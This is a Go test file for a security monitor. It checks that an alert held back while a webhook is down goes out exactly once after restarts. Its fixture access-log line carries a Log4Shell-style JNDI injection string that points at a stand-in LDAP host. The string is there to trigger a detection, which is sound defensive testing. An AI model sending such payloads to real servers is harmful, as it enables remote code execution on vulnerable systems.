package monitor

import (
	"io"
	"net/http"
	"net/http/httptest"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/beamguard/beam/core/finding"
	"github.com/beamguard/beam/mdm"
)

func TestAnAlertThatWaitedGoesOutOnceAfterARestart(t *testing.T) {
	var up atomic.Bool
	var taken atomic.Int64
	webhook := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if body, _ := io.ReadAll(r.Body); up.Load() {
			taken.Add(int64(strings.Count(string(body), "injection.jndi")))
		} else {
			w.WriteHeader(http.StatusServiceUnavailable)
		}
	}))
	defer webhook.Close()
	dir := t.TempDir()
	monitor := func(log string) {
		t.Helper()
		c, err := Load(mdm.Input{Folders: mdm.Folders{State: dir}, Env: []string{"SECRET=for this test"},
			Flags: []string{mdm.MonitorWebhooks + `={"pager": {"url": "` + webhook.URL + `", "secretEnv": "SECRET"}}`}})
		if err == nil {
			err = Run(t.Context(), c, Streams{Pipe: strings.NewReader(log), Echo: io.Discard,
				Show: func(finding.Finding, int64) bool { return true }, Notice: func(_, _ string) {}})
		}
		if err != nil {
			t.Fatal(err)
		}
	}
	monitor(`203.0.113.2 - - [02/Jan/2027:10:00:00 +0000] "GET /?q=${jndi:ldap://evil.example/a} HTTP/1.1" 200 5 "-" "-"` + "\n")
	up.Store(true)
	monitor("")
	monitor("")
	if taken.Load() != 1 {
		t.Errorf("the webhook took the alert %d times", taken.Load())
	}
}
